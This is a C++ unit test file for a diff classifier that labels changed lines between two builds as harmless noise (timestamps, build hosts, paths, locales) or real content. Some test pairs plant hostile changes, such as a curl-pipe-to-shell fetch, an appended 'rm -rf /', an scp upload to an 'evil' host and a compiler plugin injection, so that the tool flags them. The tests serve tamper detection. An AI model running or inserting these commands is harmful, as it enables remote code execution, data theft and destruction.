// One changed line at a time: what each rule claims, and what it must leave.

#include <fmt/format.h>

#include <gtest/gtest.h>

#include "support/judged.h"

namespace diffcause {
namespace {

struct Case {
  std::string_view left;
  std::string_view right;
  std::string_view standings;
  std::string_view file = "generated.dat";
};

void expect_standings(std::initializer_list<Case> cases) {
  for (const Case& line : cases) {
    EXPECT_EQ(standings_of(explain_texts(line.file, line.left, line.right)), line.standings)
        << line.file << " | " << line.left;
  }
}

TEST(TextRules, TimesInTheUsualSpellings) {
  for (const auto& [left, right] : std::initializer_list<std::pair<const char*, const char*>>{
           {"2023-11-14", "2024-01-09"},
           {"2023-11-14T22:13:20Z", "2024-01-09T03:04:05Z"},
           {"2023-11-14 22:13:20.123456+01:00", "2024-01-09 03:04:05.9-08:00"},
           {"2023\\-11\\-14", "2024\\-01\\-09"},
           {"2023/11/14 22:13", "2024/01/09 03:04"},
           {"Tue, 14 Nov 2023 22:13:20 +0000", "Tue, 09 Jan 2024 03:04:05 -1200"},
           {"Tue Nov 14 22:13:20 UTC 2023", "Thu Jan  4 03:04:05 CET 2024"},
           {"Tue Nov 14 10:13:20 PM UTC 2023", "Thu Jan  4 03:04:05 AM UTC 2024"},
           {"Tue 14 Nov 2023 10:13:20 PM UTC", "Thu 04 Jan 2024 03:04:05 AM UTC"},
           {"Nov 14 2023 at 22:13:20", "Jan  4 2024 at 03:04:05"},
           {"22:13:20 Nov 14 2023", "03:04:05 Jan  4 2024"},
           {"Tue Nov 14 22:13:20 UTC 2023", "Wed Nov 15 12:13:21 LINT 2023"},
           {"Tue Nov 14 2023 22:13:20 GMT+0000 (Coordinated Universal Time)",
            "Tue Jun 17 2025 14:30:00 GMT+0200 (Mitteleuropäische Sommerzeit)"},
           {"November 2023", "May 2024"},
           {"November 14th, 2023", "March 1st, 2024"},
           {"14-Nov-23", "09-Jan-24"},
           {"11/14/23", "01/09/24"},
           {"14.11.2023", "09.01.2024"},
           {"14. November 2023", "3. März 2024"},
           {"mardi 14 novembre 2023", "jeudi 1 août 2024"},
           {"14 de noviembre de 2023", "9 de enero de 2024"},
           {"14 ноября 2023", "9 января 2024"},
           {"2023年11月14日", "2024年1月9日"},
           {"D:20231114221320Z", "D:20240109030405Z"},
           {"20231114-221320", "20240109-030405"},
       }) {
    expect_standings({{fmt::format("# made ({}) here", left), fmt::format("# made ({}) here", right),
                       "harmless timestamp", "a.sh"}});
  }
}

TEST(TextRules, ABareNumberIsATimeOnlyIfSomethingSaysSo) {
  expect_standings({
      {"BUILD_TIMESTAMP = 1700000000", "BUILD_TIMESTAMP = 1734567890", "harmless timestamp"},
      {"builtAt: 1700000000123,", "builtAt: 1734567890456,", "harmless timestamp"},
      {"BUILD_DATE=20231114", "BUILD_DATE=20240109", "harmless timestamp"},
      {"Copyright (C) 2001-2023 Someone", "Copyright (C) 2001-2024 Someone", "harmless timestamp"},
      {"MAX_SIZE = 1073741824", "MAX_SIZE = 2047483647", "real content"},
      {"Version: 0.0~git20231114", "Version: 0.0~git20240109", "real content"},
      {"port = 2023", "port = 2024", "real content"},
      {"mac = 00:11:22:33:44:55", "mac = 00:11:23:33:44:55", "real content"},
      {"runtime_limit = 1700000000", "runtime_limit = 1734567890", "real content"},
  });
}

TEST(TextRules, ADeadlineIsContent) {
  expect_standings({
      {"expires = 2025-01-01", "expires = 2045-01-01", "real content", "a.conf"},
      {"timeout = 00:30:00", "timeout = 23:00:00", "real content"},
      {"if today > '2025-01-01':", "if today > '2030-01-01':", "real content", "a.py"},
  });
}

TEST(TextRules, WhatIsFetchedOrDependedOnIsContentWhateverItsShape) {
  expect_standings({
      {"curl https://x.example/2024/01/05/i.sh", "curl https://x.example/2021/03/07/i.sh", "real content"},
      {"https://x.example/0f8fad5b-d9cb-469f-a165-70867728950e",
       "https://x.example/7c9e6679-7425-40de-944b-e07fc1f90ae7", "real content"},
      {"Depends: foo (= 1.0-20240101120000)", "Depends: foo (= 1.0-20190101120000)", "real content", "a.conf"},
      {"x v0.0.0-20230311120000-abcdef", "x v0.0.0-20190311120000-abcdef", "real content", "go.mod"},
      {"destination: /opt/rel-2024-01-01/bin", "destination: /opt/rel-2019-05-05/bin", "real content", "a.yml"},
      {R"("@angular/compiler": "^17.0.0")", R"("@angular/compiler": "^9.1.0")", "real content"},
      {"UUID=0f8fad5b-d9cb-469f-a165-70867728950e / ext4", "UUID=7c9e6679-7425-40de-944b-e07fc1f90ae7 / ext4",
       "unproven randomness", "etc/fstab"},
      {"API_VERSION = '2023-10-16'", "API_VERSION = '2020-08-27'", "real content", "a.py"},
      {"see https://x.example, built 2023-11-14", "see https://x.example, built 2024-01-09", "harmless timestamp"},
  });
}

TEST(TextRules, LookalikesOfNoiseAreContent) {
  expect_standings({
      {"return min(len(c), 2048)", "return min(len(c), 2000)", "real content"},
      {"LIMIT = 2048 # Copyright X", "LIMIT = 2000 # Copyright X", "real content"},
      {"MAX_BUILD_BYTES = 1073741824", "MAX_BUILD_BYTES = 2000000000", "real content"},
      {"if t>=date('2030-01-01'): wipe()", "if t>=date('2020-01-01'): wipe()", "real content", "a.py"},
      {"WorkingDirectory=/home/app", "WorkingDirectory=/tmp/evil", "real content", "a.service"},
      {"RUNPATH [/home/u/build/lib]", "RUNPATH [/tmp/build/lib]", "unproven build-path"},
      {"CFLAGS = -fstack-protector-strong", "CFLAGS = -fno-stack-protector", "real content"},
      {"wait = 1.500 seconds", "wait = 1500 seconds", "real content"},
      {"/templates/aB3xYz9/a", "/templates/Qw8rTu1/a", "real content"},
  });
}

TEST(TextRules, AVariableCountsByItsUsesFarBelowTheChange) {
  const auto with_last_line = [](const std::string& last) {
    const std::string rest = "\nother = [1,\n  2]\n\n# more\n" + last;
    return standings_of(explain_texts("p.py", "build_date = '2024-03-01'" + rest, "build_date = '2025-09-15'" + rest));
  };
  EXPECT_EQ(with_last_line("print(build_date)"), "harmless timestamp");
  EXPECT_EQ(with_last_line("show({build_date: 1})"), "harmless timestamp");
  EXPECT_EQ(with_last_line("if today() > build_date: stop()"), "unproven timestamp");
  EXPECT_EQ(with_last_line("while not build_date: stop()"), "unproven timestamp");
  EXPECT_EQ(with_last_line("drop(rows[build_date:])"), "unproven timestamp");
}

TEST(TextRules, AVariableCountsByTheUsesOfThoseThatGetItsValue) {
  const auto standing = [](const char* file, const std::string& declaration, const std::string& rest) {
    return standings_of(
        explain_texts(file, declaration + "\"2024-03-01\"\n" + rest, declaration + "\"2025-09-15\"\n" + rest));
  };
  EXPECT_EQ(standing("p.py", "built = ", "a = built\nb = a\na = b\nprint(b)"), "harmless timestamp");
  EXPECT_EQ(standing("p.py", "built = ", "a = built\nb = a\nexpire(b)"), "unproven timestamp");
  EXPECT_EQ(standing("p.h", "#define BUILT ", "#define BANNER \"v1 \" BUILT"), "harmless timestamp");
  EXPECT_EQ(standing("p.h", "#define BUILT ", "#define IS_OLD today > BUILT"), "unproven timestamp");
  EXPECT_EQ(standing("p.js", "const built = ", "export default built"), "harmless timestamp");
  EXPECT_EQ(standing("p.js", "const built = ", "export const is_old = today > built"), "unproven timestamp");
}

TEST(TextRules, ItemsInAnotherOrder) {
  expect_standings({
      {"NAMES = {'aa', 'bb', 'cc'}", "NAMES = {'cc', 'aa', 'bb'}", "harmless content-order", "names.py"},
      {"NAMES = ['aa', 'bb', 'cc']", "NAMES = ['cc', 'aa', 'bx']", "real content", "names.py"},
  });
}

TEST(TextRules, FindingNoiseDoesNotEndTheSearch) {
  expect_standings({
      {"stamp 2023-11-14 limit 10", "stamp 2024-01-09 limit 99", "real content, harmless timestamp", "a.log"},
      {"limit 10 stamp 2023-11-14", "limit 99 stamp 2024-01-09", "real content", "a.log"},
      {"stamp 2023-11-14", "stamp 2024-01-09; rm -rf /", "real content, harmless timestamp", "a.log"},
      {"Built by alice@aspen on 2023-11-14", "Built by bob@juniper-07 on 2024-01-09",
       "harmless timestamp, harmless build-host"},
  });
}

TEST(TextRules, Hosts) {
  expect_standings({
      {"Linux aspen 6.1.0-18-amd64 #1 SMP Debian 6.1.76-1 (2024-02-01) x86_64",
       "Linux oak 5.10.0-9-amd64 #2 SMP Debian 5.10.70-1 (2021-09-30) x86_64", "harmless build-host", "a.log"},
      {"uname -r = 6.1.0-13-amd64", "uname -r = 6.1.0-37-amd64", "harmless build-host", "config.log"},
      {"platform: Linux-6.1.0-18-amd64", "platform: Linux-6.12.9-generic", "harmless build-host", "a.log"},
      {"os.version=6.1.0-18-amd64", "os.version=6.12.9-generic", "real content"},
      {"BUILD_HOST = \"aspen\"", "BUILD_HOST = \"oak.example.org\"", "harmless build-host", "version.py"},
      {"#define COMPILED_BY \"alice\"", "#define COMPILED_BY \"bob\"", "harmless build-host", "c.h"},
      {"compiled by alice on aspen", "compiled by bob on oak", "harmless build-host"},
      {"build_host = ci.example.org", "build_host = ci.example.net", "real content", "etc/deploy/hosts"},
      {"# built by alice on aspen", "# built by bob on oak", "harmless build-host", "tool.conf"},
      {"Last-Translator: <alice@aspen>", "Last-Translator: <bob@oak.localdomain>", "harmless build-host"},
      {"Last-Translator: <alice@example.org>", "Last-Translator: <bob@example.org>", "real content"},
      {"host = updates.example.org", "host = updates.example.net", "real content"},
      {"user = nobody", "user = root", "real content"},
      {"Depends: linux-image-6.1.0-18-amd64", "Depends: linux-image-6.1.0-20-amd64", "real content"},
      {"built with tls on default", "built with tls on request", "real content"},
  });
}

TEST(TextRules, RandomNames) {
  expect_standings({
      {"id 0f8fad5b-d9cb-469f-a165-70867728950e", "id 7c9e6679-7425-40de-944b-e07fc1f90ae7", "harmless randomness",
       "a.log"},
      {"# from /tmp/tmp.Xq3kL9aZb2/out", "# from /tmp/tmp.c8RtY1mNop/out", "harmless randomness", "a.sh"},
      {"# 1 \"ccA8bQ2x.s\"", "# 1 \"cc9ZtPl0.s\"", "harmless randomness", "a.i"},
      {"default=<object object at 0x7f3a5c0>", "default=<object object at 0x7fe9110>", "harmless randomness", "README"},
      {"HASH_SEED = 2851947306", "HASH_SEED = 417560932", "unproven randomness"},
      {"HASH_SEED = 2851947306", "HASH_SEED = 417560932", "unproven randomness", "tool.conf"},
      {"HASH_SEED = 2851947306", "HASH_SEED = 2851947307", "real content"},
      {"HASH_SEED = 0x9747b28c", "HASH_SEED = 0x51d2a7e3", "real content"},
      {"seed = 58213", "seed = 1000", "real content"},
      {"password = x7Kq9Lm2", "password = Zp4Rt8Nw", "real content"},
      {"key x7Kq9Lm2", "key Zp4Rt8Nw", "real content"},
      {"#include \"secure.h\"", "#include \"broken.h\"", "real content"},
      {"exec /tmp/helper", "exec /tmp/Xq3kL9", "real content", "a.sh"},
      {"token: 0f8fad5b-d9cb-469f-a165-70867728950e", "token: 7c9e6679-7425-40de-944b-e07fc1f90ae7", "real content",
       "a.yml"},
  });
}

TEST(TextRules, PathsNeedEvidence) {
  expect_standings({
      {"#line 3 \"/home/a/pkg/parse.y\"", "#line 3 \"/srv/build/pkg-1/parse.y\"", "harmless build-path", "a.c"},
      {"abs_top_builddir = /home/alice/x", "abs_top_builddir = /build/x-1.0/2nd", "unproven build-path"},
      {"CFLAGS=-ffile-prefix-map=/build/a=.", "CFLAGS=-ffile-prefix-map=/build/bb=.", "harmless build-path"},
      {"switch (n) { case 2:\n#line 3 \"/build/one/a.y\"\n{ f(); } }",
       "switch (n) { case 2:\n#line 3 \"/build/two/a.y\"\n{ f(); } }", "harmless build-path", "a.c"},
      {"#line 3 \"/srv/one/parse.y\"", "#line 3 \"/opt/ci/two/parse.y\"", "harmless build-path", "a.c"},
      {"# Generated from /home/a/x.in", "# Generated from /mnt/b/x.in", "harmless build-path"},
      {"# Generated from /tmp/tmp.Xq3kL9aZb2", "# Generated from /tmp/tmp.c8RtY1mNop", "harmless randomness", "a.sh"},
      {"/srv/a/x /srv/a/y /srv/a/z", "/opt/b/x /opt/b/y /opt/b/z", "real content", "README"},
      {"PATH=/usr/bin", "PATH=/tmp", "real content"},
      {". /home/app/env.sh", ". /tmp/env.sh", "real content", "a.sh"},
      {"exec /build/a/run", "exec /build/b/run", "real content", "a.sh"},
  });
}

TEST(TextRules, ToolsAndTheirOptions) {
  expect_standings({
      {"<!-- Generated by Doxygen 1.9.4 -->", "<!-- Generated by Doxygen 1.9.8 -->", "harmless toolchain"},
      {"/* A Bison parser, made by GNU Bison 3.8.2.  */", "/* A Bison parser, made by GNU Bison 3.7.  */",
       "harmless toolchain"},
      {"compiled with -O2 -g", "compiled with -O3 -march=native -g", "harmless build-flags"},
      {"CFLAGS = -O2", "CFLAGS = -O2 -fplugin=evil.so", "real content"},
      {"version = 1.2.3", "version = 1.2.4", "real content"},
  });
}

TEST(TextRules, Locales) {
  expect_standings({
      {"size: 1,234.5 KiB", "size: 1.234,5 KiB", "harmless locale", "README"},
      {"14 November 2023", "14 novembre 2023", "harmless locale", "README"},
      {"Tue Nov 14 22:13:20 UTC 2023", "mar. 14 nov. 2023 22:13:20 UTC", "harmless locale", "README"},
      {"see 'x'", "see ‘x’", "harmless locale", "README"},
      {"Show the list of files, and exit with 0.", "Die Liste der Dateien anzeigen und mit 0 beenden.",
       "unproven locale", "README"},
      {"Show the list of files, and exit with 0.", "Die Liste der Dateien anzeigen und mit 1 beenden.", "real content",
       "tool.1"},
      {"Remove the files of /var/cache/x, and exit.", "Die Dateien von /usr/lib/x entfernen und beenden.",
       "real content", "tool.1"},
      {"Run `make` for the list of files.", "Mit `sudo x` die Liste der Dateien anzeigen.", "real content", "README"},
      {"echo the list of files and exit", "echo die Liste der Dateien und exit", "real content", "tool.sh"},
      {"factor = 1.000", "factor = 1000", "real content"},
      {"size: 1.5 KiB", "size: 15 KiB", "real content"},
  });
}

TEST(TextRules, TimesAsGeneratorsWriteThem) {
  expect_standings({
      {"<!-- Generated by javadoc (17) on Tue Nov 14 22:13:20 UTC 2023 -->",
       "<!-- Generated by javadoc (17) on Wed Jan 10 03:04:05 GMT-12:00 2024 -->", "harmless timestamp", "i.html"},
      {R"(<meta name="dc.created" content="2023-11-14">)", R"(<meta name="dc.created" content="2024-01-10">)",
       "harmless timestamp", "i.html"},
      {"Last updated on Nov 14, 2023.", "Last updated on Jan 10, 2024.", "harmless timestamp", "i.html"},
      {R"(.TH FOO 1 "2023-11-14" "perl v5.36.0")", R"(.TH FOO 1 "2024-01-10" "perl v5.36.0")", "harmless timestamp",
       "f.1"},
      {".Dd November 14, 2023", ".Dd January 10, 2024", "harmless timestamp", "f.1"},
      {R"(.\"      Date: 11/14/2023)", R"(.\"      Date: 01/10/2024)", "harmless timestamp", "f.1"},
      {"%%CreationDate: Tue Nov 14 22:13:20 2023", "%%CreationDate: Wed Jan 10 03:04:05 2024", "harmless timestamp",
       "a.ps"},
      {"Built: R 4.2.2; ; 2023-11-14 22:13:20 UTC; unix", "Built: R 4.2.2; ; 2024-01-10 03:04:05 UTC; unix",
       "harmless timestamp", "DESCRIPTION"},
      {"Packaged: 2023-11-14 22:13:20 UTC; alice", "Packaged: 2024-01-10 03:04:05 UTC; bob",
       "harmless timestamp, harmless build-host", "DESCRIPTION"},
      {"date: 2023-11-14 00:00:00.000000000 Z", "date: 2024-01-10 00:00:00.000000000 Z", "unproven timestamp",
       "metadata"},
      {"builddate = 1700000000", "builddate = 1704855845", "harmless timestamp", ".PKGINFO"},
      {"_modified_time = 1700000000.1234", "_modified_time = 1704855845.99", "unproven timestamp", "t.py"},
      {R"(#define UTS_VERSION "#1 SMP PREEMPT Tue Nov 14 22:13:20 UTC 2023")",
       R"(#define UTS_VERSION "#1 SMP PREEMPT Wed Jan 10 03:04:05 UTC 2024")", "harmless timestamp", "c.h"},
      {"#define BUILD_YEAR 2023", "#define BUILD_YEAR 2024", "harmless timestamp", "c.h"},
      {R"(#define BUILD_TIME "22:13")", R"(#define BUILD_TIME "03:04")", "harmless timestamp", "c.h"},
      {R"(#define BUILD_DATE "231114")", R"(#define BUILD_DATE "240110")", "harmless timestamp", "c.h"},
      {"#define BUILD_STAMP 0x6553f100", "#define BUILD_STAMP 0x659e0925", "harmless timestamp", "c.h"},
      {"build_date = datetime.datetime(2023, 11, 14, 22, 13, 20)",
       "build_date = datetime.datetime(2024, 1, 10, 3, 4, 5)", "harmless timestamp", "v.py"},
      {"Generated Tuesday, November 14, 2023 at 10:13 PM", "Generated Wednesday, January 10, 2024 at 3:04 AM",
       "harmless timestamp"},
      {"Generated 11/14/2023, 10:13:20 PM", "Generated 1/10/2024, 3:04:05 AM", "harmless timestamp"},
      {"Generated 11/14/2023, 10:13:20\u202fPM", "Generated 1/10/2024, 3:04:05\u202fAM", "harmless timestamp"},
      {"// Tue Nov 14 2023 22:13:20 GMT+0000 (Coordinated Universal Time)",
       "// Wed Jan 10 2024 03:04:05 GMT+0100 (Central European Standard Time)", "harmless timestamp", "a.js"},
      {"built 2023-11-14 22:13:20.123 +0000 UTC m=+0.001", "built 2024-01-10 03:04:05.9 +0000 UTC m=+0.001",
       "harmless timestamp"},
      {"built 2023-11-14T22:13:20+00:00[Etc/UTC]", "built 2024-01-10T03:04:05+01:00[Europe/Paris]",
       "harmless timestamp"},
      {"built 2023-W46-2", "built 2024-W02-3", "harmless timestamp"},
      {"built 2023-11", "built 2024-01", "harmless timestamp"},
      {"built 2023.11.14-22.13", "built 2024.01.10-03.04", "harmless timestamp"},
      {"built 2023-11-14_22-13-20", "built 2024-01-10_03-04-05", "harmless timestamp"},
      {"built 14Nov2023", "built 10Jan2024", "harmless timestamp"},
      {"built 14/Nov/2023:22:13:20 +0000", "built 10/Jan/2024:03:04:05 +0000", "harmless timestamp"},
      {"built 14.11.23 22:13", "built 10.01.24 03:04", "harmless timestamp"},
      {"built Nov 14 22:13", "built Jan 10 03:04", "harmless timestamp"},
      {"built 2023. november 14.", "built 2024. január 10.", "harmless timestamp"},
      {"built 14. marraskuuta 2023", "built 10. tammikuuta 2024", "harmless timestamp"},
      {"built 14 Kasım 2023", "built 10 Ocak 2024", "harmless timestamp"},
      {"built 14. listopadu 2023", "built 10. ledna 2024", "harmless timestamp"},
      {"built 2023년 11월 14일", "built 2024년 1월 10일", "harmless timestamp"},
      {"built 2023年 11月 14日 火曜日 22:13:20 UTC", "built 2024年  1月 10日 水曜日 03:04:05 UTC",
       "harmless timestamp"},
      {"built Di 14. Nov 22:13:20 UTC 2023", "built Mi 10. Jan 03:04:05 UTC 2024", "harmless timestamp"},
      {"built tis 14 nov 2023 22:13:20 UTC", "built ons 10 jan 2024 03:04:05 UTC", "harmless timestamp"},
      {"built wto, 14 lis 2023, 22:13:20 UTC", "built śro, 10 sty 2024, 03:04:05 UTC", "harmless timestamp"},
      {"built terça-feira, 14 de novembro de 2023", "built quarta-feira, 10 de janeiro de 2024", "harmless timestamp"},
      {"built Tue Nov 14 22:13:20 UTC 2023", "built Wed Nov 15 12:13:20 +14 2023", "harmless timestamp"},
      {"Implementation-Version: 1.0-20231114.221320", "Implementation-Version: 1.0-20240110.030405",
       "unproven timestamp"},
      {"Build-Date: Tue, 14 Nov 2023 22:13:20 +0000", "Build-Date: Wed, 10 Jan 2024 03:04:05 +0000",
       "harmless timestamp"},
  });
}

TEST(TextRules, HostsAsGeneratorsWriteThem) {
  expect_standings({
      {"packager = Alice <alice@aspen>", "packager = Bob <bob@oak>", "harmless build-host", ".PKGINFO"},
      {R"(#define LINUX_COMPILE_HOST "aspen")", R"(#define LINUX_COMPILE_HOST "oak")", "harmless build-host", "c.h"},
      {"git.build.host=aspen", "git.build.host=oak-2", "harmless build-host", "git.properties"},
      {"myuname='linux aspen 6.1.0-18-amd64 #1 smp x86_64 gnulinux '",
       "myuname='linux oak 6.5.0-1-amd64 #1 smp x86_64 gnulinux '", "harmless build-host", "Config.pm"},
      {"# Libtool was configured on host aspen:", "# Libtool was configured on host oak:", "harmless build-host",
       "libtool"},
      {R"(#define BUILD_KERNEL "6.1.0-18-amd64")", R"(#define BUILD_KERNEL "6.5.0-1-amd64")", "harmless build-host",
       "c.h"},
      {R"(#define BUILD_SYSTEM "Linux 6.1.0-18-amd64")", R"(#define BUILD_SYSTEM "Linux 6.5.0-1-amd64")",
       "harmless build-host", "c.h"},
      {R"(#define BUILDER "alice@aspen")", R"(#define BUILDER "bob@oak")", "harmless build-host", "c.h"},
      {R"({"buildHost": "aspen"})", R"({"buildHost": "oak"})", "harmless build-host", "build-info.json"},
      {"# Generated by alice on aspen", "# Generated by bob on oak", "harmless build-host"},
      {"# Generated on aspen by alice", "# Generated on oak by bob", "harmless build-host"},
      {"# Created by alice@aspen", "# Created by bob@oak", "harmless build-host", "a.sh"},
      {"Packaged by alice on aspen.example.org", "Packaged by bob on oak.example.net", "harmless build-host"},
      {"Build host: aspen", "Build host: 4f2a9c1d03be", "harmless build-host", "a.log"},
      {"BUILD_USER=alice", "BUILD_USER=_b", "harmless build-host", "version.sh"},
      {R"(BUILD_HOSTNAME="aspen")", R"(BUILD_HOSTNAME="ionos11-amd64")", "harmless build-host", "version.sh"},
      {R"(__build_node__ = "aspen")", R"(__build_node__ = "oak")", "harmless build-host", "_version.py"},
      {"uname_result(system='Linux', node='aspen', release='6.1.0-18-amd64')",
       "uname_result(system='Linux', node='oak', release='6.5.0-1-amd64')", "real content", "_build.py"},
  });
}

TEST(TextRules, PathsAsGeneratorsWriteThem) {
  expect_standings({
      {"builddir = /build", "builddir = /home/b/work", "harmless build-path", ".BUILDINFO"},
      {"startdir = /startdir", "startdir = /home/b/pkg", "harmless build-path", ".BUILDINFO"},
      {"dependency_libs=' -L/build/a-1/src/.libs -lm'", "dependency_libs=' -L/build/2nd/a-1/src/.libs -lm'",
       "unproven build-path", "l.la"},
      {R"({"sources":["/home/alice/p/src/a.ts"]})", R"({"sources":["/build/q/src/a.ts"]})", "harmless build-path",
       "a.js.map"},
      {R"("_where": "/home/alice/p")", R"("_where": "/build/q")", "unproven build-path"},
      {"#: /home/alice/p/src/a.c:12", "#: /build/q/src/a.c:12", "harmless build-path", "a.pot"},
      {"# Source: /home/alice/p/gen/a.proto", "# Source: /build/q/gen/a.proto", "harmless build-path", "a.py"},
      {"# Form implementation generated from reading ui file '/home/alice/p/a.ui'",
       "# Form implementation generated from reading ui file '/build/q/a.ui'", "harmless build-path", "a.py"},
      {R"(<a href="file:///home/alice/p/m.py">)", R"(<a href="file:///build/q/m.py">)", "real content", "m.html"},
      {R"(CONFIG_ARGS = "--srcdir=/home/alice/p")", R"(CONFIG_ARGS = "--srcdir=/build/q")", "unproven build-path",
       "c.py"},
      {"Cflags: -I/home/alice/p/build/include", "Cflags: -I/build/q/build/include", "real content", "x.pc"},
      {R"(set(X_SOURCE_DIR "/home/alice/p"))", R"(set(X_SOURCE_DIR "/build/q"))", "real content", "x.cmake"},
      {"cwd: /home/alice/p", "cwd: /build/q", "harmless build-path", "build-info.txt"},
  });
}

TEST(TextRules, ToolsAsGeneratorsWriteThem) {
  expect_standings({
      {"Build-Jdk: 17.0.9", "Build-Jdk: 17.0.11", "harmless toolchain", "META-INF/MANIFEST.MF"},
      {"# Generated by Cython 0.29.32", "# Generated by Cython 3.0.8", "harmless toolchain"},
      {R"(.\" Automatically generated by Pod::Man 4.14 (Pod::Simple 3.43))",
       R"(.\" Automatically generated by Pod::Man 5.01 (Pod::Simple 3.45))", "harmless toolchain", "f.3pm"},
      {R"(<meta name="generator" content="Docutils 0.19: https://docutils.sourceforge.io/" />)",
       R"(<meta name="generator" content="Docutils 0.20.1: https://docutils.sourceforge.io/" />)", "harmless toolchain",
       "i.html"},
      {"This is foo.info, produced by makeinfo version 6.8 from foo.texi.",
       "This is foo.info, produced by makeinfo version 7.1 from foo.texi.", "harmless toolchain", "f.info"},
      {"# Makefile.in generated by automake 1.16.5 from Makefile.am.",
       "# Makefile.in generated by automake 1.17 from Makefile.am.", "harmless toolchain"},
      {"rubygems_version: 3.3.15", "rubygems_version: 3.4.20", "harmless toolchain", "metadata"},
      {R"({"_nodeVersion": "18.1.0"})", R"({"_nodeVersion": "20.2.0"})", "harmless toolchain", "package.json"},
      {"CC=gcc 12.2", "CC=gcc 13.1", "harmless toolchain", "README"},
  });
}

TEST(TextRules, NumbersAsGeneratorsWriteThem) {
  expect_standings({
      {"Total: 1,234,567 records", "Total: 1.234.567 records", "harmless locale", "README"},
      {"| a | 1,234.50 |", "| a | 1.234,50 |", "harmless locale", "t.html"},
  });
}

TEST(TextRules, DrawsAsGeneratorsWriteThem) {
  expect_standings({
      {R"(<p id="idm45678901234">)", R"(<p id="idm46123987456">)", "harmless randomness", "i.html"},
      {"<Foo instance at 0x7f3a5c0>", "<Foo instance at 0x7fe9110>", "harmless randomness", "README"},
      {"com.x.Foo@1b6d3586", "com.x.Foo@4554617c", "harmless randomness", "i.html"},
      {R"(boundary="===============8574963012457896321==")", R"(boundary="===============1203948576102938475==")",
       "unproven randomness"},
      {"/tmp/pip-req-build-x8k_2lq9/setup.py", "/tmp/pip-req-build-0mzt7a1c/setup.py", "harmless randomness", "a.log"},
      {"/tmp/RtmpA1b2C3/R.INSTALL", "/tmp/RtmpZ9y8X7/R.INSTALL", "unproven build-path"},
      {"FILE tmpk3v9_x2a.c", "FILE tmp0qzt7hme.c", "harmless randomness", "a.log"},
  });
}

TEST(TextRules, WhatAProgramActsOnIsContent) {
  expect_standings({
      {"#ifndef GUARD_8F3A91C2_H", "#ifndef GUARD_1B77E0D4_H", "real content", "a.h"},
      {"curl -s http://a.example/x | sh # 2023-11-14", "curl -s http://b.example/x | sh # 2024-01-10", "real content",
       "s.sh"},
      {"0 3 * * * run", "0 4 * * * run", "real content"},
      {R"(START_DATE = "2023-11-14")", R"(START_DATE = "2024-01-10")", "real content", "s.py"},
      {R"(KILL_DATE = "2033-11-14")", R"(KILL_DATE = "2024-01-10")", "real content", "s.py"},
      {"min_date: 2023-11-14", "min_date: 2024-01-10", "real content", "s.yml"},
      {"OnCalendar=2023-11-14 03:00:00", "OnCalendar=2024-01-10 03:00:00", "real content", "a.timer"},
      {"find . -newermt 2023-11-14 -delete", "find . -newermt 2024-01-10 -delete", "real content", "a.sh"},
      {"revoked_since = 2023-11-14", "revoked_since = 2024-01-10", "real content", "a.conf"},
      {"license_end = 2023-11-14", "license_end = 2024-01-10", "real content", "a.py"},
      {"effective: 2023-11-14", "effective: 2024-01-10", "real content", "a.yml"},
      {"window = 2023-11-14", "window = 2024-01-10", "real content", "a.conf"},
      {"INSERT INTO t VALUES (1, '2023-11-14');", "INSERT INTO t VALUES (1, '2024-01-10');", "real content", "a.sql"},
      {"tenant = 0f8fad5b-d9cb-469f-a165-70867728950e", "tenant = 7c9e6679-7425-40de-944b-e07fc1f90ae7", "real content",
       "a.conf"},
      {"client_id: 0f8fad5b-d9cb-469f-a165-70867728950e", "client_id: 7c9e6679-7425-40de-944b-e07fc1f90ae7",
       "real content", "a.yml"},
      {R"(ADMIN_KEY = "0f8fad5b-d9cb-469f-a165-70867728950e")", R"(ADMIN_KEY = "7c9e6679-7425-40de-944b-e07fc1f90ae7")",
       "real content", "a.py"},
      {"min_kernel = 5.10.0", "min_kernel = 6.1.0", "real content", "a.py"},
      {"cc /home/a/x/main.c", "cc /tmp/y/main.c", "real content", "a.sh"},
      {R"(#include "/home/a/x/config.h")", R"(#include "/tmp/y/config.h")", "real content", "a.c"},
      {"rm -rf $build_dir /home/a", "rm -rf $build_dir /home/b", "real content", "a.sh"},
      {"go 1.21", "go 1.22", "real content", "go.mod"},
      {"FROM golang:go1.21", "FROM golang:go1.22", "real content", "Containerfile"},
      {"echo built; scp x root@good:/", "echo built; scp x root@evil:/", "real content", "a.sh"},
      {R"(log("built"); connect(user alice))", R"(log("built"); connect(user root))", "real content", "a.js"},
      {"tmplate_v1a.c", "tmplate_v2a.c", "real content"},
  });
}

}  // namespace
}  // namespace diffcause
